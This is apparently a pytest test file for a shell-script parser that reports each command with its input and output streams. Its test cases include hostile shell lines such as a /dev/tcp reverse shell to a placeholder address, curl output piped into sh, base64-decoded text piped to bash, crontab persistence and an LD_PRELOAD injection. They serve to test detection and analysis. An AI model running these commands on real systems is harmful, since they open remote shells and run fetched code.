from base64 import b64encode

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from backtrail_ingest.logs.commands.intent import UNKNOWN, Guard, Pipe, Redirect
from backtrail_ingest.logs.commands.shell import MAX_SCRIPT, parse_script

MULTIPLIED = "a >f; f(){ a=1; }; g(){ " + "f;" * 3000 + "}; h(){ " + "g;" * 3000 + "}; " + "h;" * 3000


def told(script):
    def name(stream):
        if isinstance(stream, Pipe):
            return "|"
        return stream.path if isinstance(stream, Redirect) else f"{stream.host}:{stream.port}"

    return [
        " ".join([*it.argv, *(f"<{name(end)}" for end in it.inputs), *(f">{name(end)}" for end in it.outputs)]).replace(
            UNKNOWN, "?"
        )
        for it in parse_script(script)
    ]


@pytest.mark.parametrize(
    ("script", "expected"),
    [
        ("a && b | c > f x 2>&1", ["a", "b >|", "c x <| >f"]),
        ("echo 'a > b' \"c | d\" e\\>f # > g", ["echo a > b c | d e>f"]),
        ("cd /tmp || cd /var; (cd a; b >f); c >g", ["cd /tmp", "cd /var", "cd a", "b >/tmp/a/f", "c >/tmp/g"]),
        ('d=/tmp/x; a >"$d/f" 2>>$HOME/g <$other', ["a <? >/tmp/x/f >~/g"]),
        ("for f in a b; do echo >$f; done", ["echo >?"]),
        ("bash -i >& /dev/tcp/192.0.2.1/443 0>&1", ["bash -i <192.0.2.1:443 >192.0.2.1:443"]),
        ("exec 5<>/dev/tcp/a.example/1; cat <&5", ["exec <a.example:1", "cat <a.example:1"]),
        ("cat <<EOF >f\nrm a > b\nEOF\nls", ["cat >f", "ls"]),
        ("cat <<EOF | sh\nx\nEOF", ["cat >|", "sh <|"]),
        ('sh -c "$(curl a)"', ["curl a >|", "sh -c ? <|"]),
        ("(crontab -l; echo x) | crontab -", ["crontab -l >|", "echo x >|", "crontab - <|"]),
        ("unused() { echo >f; }; used() { echo >g; used; }; used", ["echo >g", "used"]),
        ("echo {\U0010ffff > é\udcff", ["echo {\U0010ffff >é\udcff"]),
        ("> f", [": >f"]),
        ("wget${IFS}a", ["wget a"]),
        ("LD_PRELOAD=/tmp/a.so id", ["id </tmp/a.so"]),
    ],
)
def test_a_script_gives_its_commands_with_their_streams(script, expected):
    assert told(script) == expected


def test_a_command_knows_what_it_depends_on():
    guards = [(it.guard, it.background) for it in parse_script("a && b || c; d &")]
    assert guards == [(None, False), (Guard(0, True), False), (Guard(1, False), False), (None, True)]


@pytest.mark.parametrize("form", ["echo {0} | base64 -d | bash", "{{echo,{0}}}|{{base64,-d}}|{{bash,-i}}"])
def test_a_shell_is_given_the_text_that_was_encoded_for_it(form):
    assert parse_script(form.format(b64encode(b"id > f").decode()))[-1].input_text == "id > f"


@pytest.mark.parametrize(
    "script",
    ["echo 'a > f", "if a; then b > f", "a >f; )", "$(" * 2000 + "a" + ")" * 2000, "a >f;" * MAX_SCRIPT, MULTIPLIED],
    ids=["quote", "if", "bracket", "deep", "long", "multiplied"],
)
def test_a_script_that_cannot_be_parsed_gives_nothing(script):
    assert parse_script(script) == ()


PIECES = "a cd exec echo base64 -d 0 2 ; & && || | ( ) { } < > >> >& <& <> <<E <<< E $( ` ' \" $a a=b f() ! # \\ \udcff"


@settings(max_examples=500, derandomize=True, deadline=None)
@given(st.lists(st.sampled_from([*PIECES.split(), " ", " ", "\n"]), max_size=12).map("".join))
def test_any_text_gives_commands_whose_guards_come_before_them(script):
    for position, command in enumerate(parse_script(script)):
        assert command.argv
        assert command.guard is None or command.guard.position < position
